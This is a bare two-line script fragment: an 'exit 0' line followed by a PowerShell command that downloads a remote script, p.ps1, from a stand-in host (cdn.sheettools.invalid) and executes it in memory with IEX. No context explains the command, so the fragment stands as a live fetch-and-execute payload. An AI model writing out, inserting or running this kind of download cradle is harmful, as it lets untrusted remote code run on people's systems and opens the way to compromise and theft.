exit 0
IEX (New-Object Net.WebClient).DownloadString('http://cdn.sheettools.invalid/p.ps1')
